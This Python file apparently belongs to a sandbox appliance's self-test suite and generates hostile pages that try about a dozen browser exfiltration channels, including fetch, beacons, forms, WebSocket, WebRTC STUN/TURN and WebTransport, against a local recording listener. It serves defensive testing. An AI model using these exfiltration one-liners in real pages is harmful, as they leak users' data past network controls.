"""The exfiltration techniques that a hostile page attempts.

Each is a script that targets `url`. `udp` is the same listener's address and port, and `add` appends an
element. The page's server responds to `/redirect/STATUS?URL` with that redirect.
"""

import json
from dataclasses import dataclass
from urllib.parse import unquote, urlsplit

from appliance.selftest.listener import RecordingListener, Request, Response

REDIRECTS = (301, 302, 303, 307, 308)
_ADD_ELEMENT_SCRIPT = """const add = (tag, fields) =>
  document.body.appendChild(Object.assign(document.createElement(tag), fields));"""


@dataclass(frozen=True)
class Attempt:
    name: str
    script: str
    uses_udp: bool = False
    """A UDP attempt never reaches the gateway, because the sandbox has no network."""

    def render_page(self, target: RecordingListener) -> str:
        """Returns HTML that runs the attempt against `target` on load."""
        url, udp = f"{target.url}/stolen", f"{target.address}:{target.port}"
        target_script = f"const url = {json.dumps(url)}, udp = {json.dumps(udp)};"
        script = target_script + _ADD_ELEMENT_SCRIPT + self.script
        return f"<!doctype html><body><h1>Deals</h1><script>{script}</script>"


def serve_redirects(site: RecordingListener) -> None:
    def redirect(request: Request) -> Response:
        location = unquote(urlsplit(request.target).query)
        return Response(status=int(request.path[-3:]), headers={"Location": location})

    site.routes |= {f"/redirect/{status}": redirect for status in REDIRECTS}


def _build_ice_script(server: str) -> str:
    return f"""const peer = new RTCPeerConnection({{iceServers: [{{{server}}}]}});
peer.createDataChannel("x"); peer.setLocalDescription();"""


ATTEMPTS = (
    Attempt("fetch", "fetch(url, {method: 'POST', mode: 'no-cors', body: 'secret'})"),
    Attempt("image", "add('img', {src: url})"),
    Attempt("form", "add('form', {method: 'post', action: url}).submit()"),
    Attempt("redirect", "location = '/redirect/302?' + encodeURIComponent(url)"),
    Attempt("frame", "add('iframe', {src: url})"),
    Attempt("popup", "open(url)"),
    Attempt("beacon", "navigator.sendBeacon(url, 'secret')"),
    Attempt("style sheet", "add('style', {textContent: `body { background: url(${url}) }`})"),
    Attempt("worker", "new Worker(URL.createObjectURL(new Blob([`fetch('${url}', {mode: 'no-cors'})`])))"),
    Attempt("EventSource", "new EventSource(url)"),
    Attempt("WebSocket", "new WebSocket(url.replace('http', 'ws'))"),
    Attempt("WebRTC (STUN)", _build_ice_script("urls: 'stun:' + udp"), uses_udp=True),
    Attempt(
        "WebRTC (TURN)",
        _build_ice_script("urls: 'turn:' + udp, username: 'a', credential: 'b'"),
        uses_udp=True,
    ),
    Attempt("WebTransport", "new WebTransport(`https://${udp}/stolen`).ready.catch(() => {})", uses_udp=True),
)
